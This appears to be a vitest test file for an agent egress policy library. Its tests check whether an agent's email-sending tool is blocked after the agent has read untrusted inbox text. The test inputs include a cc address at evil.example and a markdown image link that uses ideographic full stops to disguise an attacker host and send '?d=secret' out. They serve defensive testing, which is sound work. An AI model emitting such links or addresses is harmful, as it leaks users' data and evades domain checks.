import { definePolicy, session } from "forebear";
import { expect, test } from "vitest";
import { z } from "zod";
import { agent, call, desk } from "./desk.js";

/** Whether `send` runs with these arguments, once the agent has read untrusted text. */
async function sends(args, rules, options = {}) {
  const d = desk();
  const policy = definePolicy({
    ownDomains: ["acme.example"],
    tools: { inbox: { effect: "read" }, send: { effect: "action", ...rules } },
    ...options,
  });
  const shape = {
    to: z.string().optional(),
    cc: z.array(z.object({ email: z.string() })).optional(),
    body: z.string().optional(),
  };
  const tools = [d.define("inbox"), d.define("send", shape)];
  await session({ policy }, () =>
    agent([call("inbox"), call("send", args), "done"], tools).invoke({ messages: "Help" }),
  );
  return d.effects.some((effect) => effect.startsWith("send"));
}

const to = { destination: "email" };

test.fails("a destination inside a list is checked when its path lacks the wildcard", async () => {
  const args = { to: "ann@acme.example", cc: [{ email: "eve@evil.example" }] };
  const rules = { linksAllowed: true, arguments: { to, "cc.email": { ...to, optional: true } } };
  expect(await sends(args, rules, { allowedDomains: [] })).toBe(false);
});

test.fails("the egress list lets a call through that leaves out its only, optional destination", async () => {
  expect(await sends({}, { arguments: { to: { ...to, optional: true } } }, { allowedDomains: [] })).toBe(
    true,
  );
});

test.fails("a link whose host goes on after an ideographic full stop is not in the own domain", async () => {
  const args = { to: "ann@acme.example", body: "![](https://acme.example。evil。example/?d=secret)" };
  expect(await sends(args, { arguments: { to } })).toBe(false);
});
